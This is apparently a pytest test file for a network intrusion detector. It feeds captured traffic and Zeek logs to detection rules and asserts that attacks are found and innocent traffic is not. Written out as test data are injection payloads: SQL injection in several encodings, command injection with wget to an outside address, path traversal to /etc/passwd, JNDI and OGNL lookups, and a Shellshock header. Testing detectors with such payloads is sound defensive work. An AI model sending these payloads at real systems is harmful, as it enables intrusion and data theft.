import json
from base64 import b64encode
from pathlib import Path
from urllib.parse import quote

import polars as pl
import pytest
from hypothesis import given
from hypothesis import strategies as st

from tests.detectors.rules.examples import ATTACKS, INNOCENT, STRANGER
from tests.detectors.rules.traffic import FAR, GATEWAY, PC, SERVER, THIRD, arp, neighbour, rpc, several, web
from tests.wire import START, save
from xtriage.detectors.rules import RULES, RuleDetector
from xtriage.detectors.rules.matching import _counts
from xtriage.families import FAMILIES
from xtriage.flows.evidence import read_evidence

BY_NAME = {rule.name: rule for rule in RULES}
NOT_THE_CLIENT = {
    **dict.fromkeys(("reverse shell", "staged payload", "masked command channel", "mining pool login"), (THIRD,)),
    **dict.fromkeys(("login given to a poisoner", "fixed NTLM challenge", "name poisoning"), (THIRD,)),
    **dict.fromkeys(("rogue DHCP server", "competing DHCP servers"), (THIRD,)),
    **dict.fromkeys(("forged ARP or neighbour replies", "address takeover"), (THIRD, STRANGER)),
    **dict.fromkeys(("neighbour discovery race", "rogue router advertisement"), ("fe80::42", STRANGER)),
    "two-way ARP or neighbour spoofing": (STRANGER,),
    "NTLM login sent outside": (FAR,),
    "rogue DHCPv6 server": ("fe80::42",),
    **dict.fromkeys(("DHCP starvation", "stealer's report by mail", "stealer's report by FTP"), ()),
}


@pytest.fixture
def judged(tmp_path):
    return lambda frames: RuleDetector().detect(read_evidence([save(tmp_path, frames, link_type=1)], ()))


def names(detections):
    return {detection.match.name for detection in detections}


def test_every_rule_and_innocent_use_has_an_example():
    assert len(BY_NAME) == len(RULES)
    assert ATTACKS.keys() == BY_NAME.keys()
    assert INNOCENT.keys() == {use for rule in RULES for use in rule.innocent}
    assert all(rule.innocent and rule.family in FAMILIES for rule in RULES)


@pytest.mark.parametrize("name", BY_NAME)
def test_a_rule_finds_its_example_and_blames_the_attacker(judged, name):
    judgement = judged(ATTACKS[name])
    found = judgement.leads if BY_NAME[name].is_lead else judgement.detections
    (detection,) = [each for each in found if each.match.name == name]
    assert tuple(detection.match.attackers) == NOT_THE_CLIENT.get(name, (PC,))
    assert not set(detection.match.attackers) & set(detection.match.affected)
    assert detection.match.evidence != name
    assert all(len(rows) for rows in detection.events.values())


@pytest.mark.parametrize("use", INNOCENT)
def test_no_rule_finds_an_innocent_use(judged, use):
    judgement = judged(INNOCENT[use])
    assert not names(judgement.detections)
    assert not any(use in BY_NAME[name].innocent for name in names(judgement.leads))


def test_a_match_says_what_happened(judged):
    (detection,) = judged(ATTACKS["remote service"]).detections
    match = detection.match
    assert match.evidence == (
        r"wrote a.exe to ADMIN$; asked to create a service; its command is %SystemRoot%\a.exe; asked to start it"
    )
    assert (match.affected, match.users, match.outcome, list(detection.rows)) == ([SERVER], ["jdoe"], "succeeded", [0])


def test_arp_alone_has_victims_and_a_filter_but_no_flows(judged):
    (detection,) = judged(ATTACKS["forged ARP or neighbour replies"]).detections
    assert (detection.match.affected, len(detection.rows)) == ([PC, GATEWAY], 0)
    assert STRANGER in detection.match.filter


INJECTION = "1' or 1=1-- "
ENCODINGS = {
    "percent": quote(INJECTION),
    "three times": quote(quote(quote(INJECTION))),
    "IIS": "".join(f"%u{ord(char):04X}" for char in INJECTION),
    "JSON": "".join(f"\\u{ord(char):04x}" for char in INJECTION),
    "HTML": quote("".join(f"&#{ord(char)};" for char in INJECTION)),
    "comments": INJECTION.replace(" ", "/*x*/"),
    "base64": quote(b64encode(INJECTION.encode())),
}


@pytest.mark.parametrize("encoding", ENCODINGS)
def test_an_injection_is_found_however_it_is_encoded(judged, encoding):
    value = ENCODINGS[encoding]
    frames = web(f"/?id={value}") + web("/", f'{{"id":"{value}"}}', server="10.0.0.10")
    assert [each.match.name for each in judged(frames).detections] == ["SQL injection"] * 2


def test_an_attack_in_a_cookie_is_found_but_not_one_in_the_page_that_referred(judged):
    assert names(judged(web("/", headers=f"Cookie: id={quote(INJECTION)}\r\n")).detections) == {"SQL injection"}
    assert not judged(web("/", headers=f"Referer: http://a.example/?id={quote(INJECTION)}\r\nA: b\r\n")).detections


@pytest.mark.parametrize(("options", "end"), [("-q " * 8, "http://198.51.100.250"), ("-q " * 30, "…")])
def test_an_excerpt_is_whole_or_shows_that_it_was_cut(judged, options, end):
    (detection,) = judged(web("/?ip=" + quote(f"1;wget {options}http://198.51.100.250"))).detections
    assert detection.match.evidence.endswith(end)


def test_bodies_need_not_be_utf_8(judged):
    frames = web("/", "name=caf\xe9", answer="caf\xe9") + web("/x", answer="uid=33(www) gid=33(caf\xe9), and so on")
    assert names(judged(frames).detections) == {"command output in a response"}


def test_a_sweep_is_found_though_some_of_its_hosts_were_visited_before(judged):
    def listings(hosts, start, gap):
        return several(hosts, lambda n: rpc("srvsvc", "NetrShareEnum", time=start + n * gap, server=f"10.0.1.{n + 1}"))

    assert not judged(listings(5, 0, 100)).detections
    assert names(judged(listings(5, 0, 100) + listings(5, 1000, 1)).detections) == {"share sweep"}


@given(st.lists(st.tuples(st.integers(0, 1), st.integers(0, 20), st.integers(0, 5)), min_size=1), st.integers(1, 9))
def test_distinct_values_are_counted_in_the_busiest_window(rows, seconds):
    events = pl.DataFrame(rows, ["client", "time", "user"], orient="row").with_columns(pl.col("time") * 10**9)
    expected = {}
    for client, start, _ in rows:
        users = {user for own, time, user in rows if own == client and start <= time <= start + seconds}
        expected[client] = max(expected.get(client, 0), len(users))
    assert dict(_counts(events, ("client",), "user", seconds).rows()) == expected


def test_zeeks_logs(tmp_path):
    def record(number, port, **fields):
        ends = {"id.orig_h": PC, "id.orig_p": 40000 + number, "id.resp_h": SERVER, "id.resp_p": port}
        return {"ts": START + number / 10, "uid": f"C{number}", **ends, **fields}

    calls = [("svcctl", "CreateServiceW"), ("drsuapi", "DRSCrackNames"), ("drsuapi", "DRSGetNCChanges")]
    ticket = {"request_type": "TGS", "client": "jdoe/CORP", "success": True, "cipher": "rc4-hmac"}
    logs = {
        "dce_rpc": [record(n, 49667, endpoint=end, operation=name) for n, (end, name) in enumerate(calls)],
        "kerberos": [record(3 + n, 88, service=f"HTTP/app{n}", **ticket) for n in range(3)],
        "ntlm": [
            record(6 + n, 445, username=f"u{n}", hostname="PC7", domainname="CORP", success=False) for n in range(5)
        ],
        "http": [
            record(11, 80, trans_depth=1, method="GET", host="a", uri="/", user_agent="() { :; }; x", status_code=200)
        ],
    }
    sizes = {
        "proto": "tcp",
        "duration": 1.0,
        "orig_bytes": 9,
        "resp_bytes": 9,
        "conn_state": "SF",
        "history": "ShADadFf",
    }
    sizes |= {"orig_pkts": 5, "resp_pkts": 5, "orig_ip_bytes": 209, "resp_ip_bytes": 209}
    logs["conn"] = [dict(list(each.items())[:6]) | sizes for log in logs.values() for each in log]
    for name, records in logs.items():
        (tmp_path / f"{name}.log").write_text("".join(json.dumps(each) + "\n" for each in records))
    found = names(RuleDetector().detect(read_evidence([tmp_path], ())).detections)
    assert found == {"remote service", "DCSync", "Kerberoasting", "password spray", "command injection"}


def test_the_docs_list_every_rule():
    page = (Path(__file__).parents[3] / "docs" / "rules.md").read_text()
    assert all(f"| {rule.technique} | {rule.condition} |" in page for rule in RULES)


VARIANTS = [
    "/?id=1')+or+('1'='1",
    "/?id=1+and+length(database())>5",
    "/?id=1'+and+if(1=1,1,0)--+",
    "/?id=1;WAITFOR+DELAY+'0:0:5'--",
    "/?user=admin'--&x=1",
    "/?ip=127.0.0.1%26whoami",
    "/?ip=127.0.0.1|ls",
    "/?ip=1;cat${IFS}/etc/hostname",
    "/?file=....//....//etc/passwd",
    "/?file=..%5c..%5cwindows%5cwin.ini",
    "/?file=a.php%00",
    "/?page=http://10.0.0.66/a.php",
    "/?name={{7*7}}",
    "/?x=${j${a:b:-ND}i:ldap://a}",
    "/%24%7B%40java.lang.Runtime%40getRuntime%28%29%7D/",
    "/x.php?cmd=ls",
]


def test_variants_of_each_injection(judged):
    frames = [frame for n, uri in enumerate(VARIANTS) for frame in web(uri, server=f"10.0.5.{n}")]
    found = {each.match.affected[0] for each in judged(frames).detections}
    assert [uri for n, uri in enumerate(VARIANTS) if f"10.0.5.{n}" not in found] == []


@pytest.mark.parametrize(("vlan", "expected"), [(10, {"address takeover"}), (20, set())])
def test_an_address_is_contested_only_within_one_vlan(judged, vlan, expected):
    def announcing(mac, tag):
        frames = several(10, lambda n: arp(2 * n + tag / 100, 1, GATEWAY, GATEWAY, mac))
        return [(time, frame[:12] + bytes([0x81, 0, 0, tag]) + frame[12:]) for time, frame in frames]

    assert names(judged(announcing(None, 10) + announcing(STRANGER, vlan)).detections) == expected


def test_the_router_that_an_impostor_races_is_not_blamed(judged):
    """A router asks from its link-local address, so it never seems to use its global one."""
    router, address = "02:00:00:00:00:fe", "fd00::1"
    frames = neighbour(0, 136, address, "ff02::1", address, router)
    frames += neighbour(1, 135, "fe80::1", "ff02::1:ff00:9", "fe80::9", router)
    frames += neighbour(2, 135, "fe80::42", "ff02::1:ff00:9", "fe80::9")
    for time in (10, 12, 14):
        frames += neighbour(time, 135, "fe80::5", "ff02::1:ff00:1", address)
        frames += neighbour(time + 0.1, 136, address, "fe80::5", address, STRANGER)
        frames += neighbour(time + 0.2, 136, address, "fe80::5", address, router)
    assert [each.match.attackers for each in judged(frames).detections] == [["fe80::42", STRANGER]]
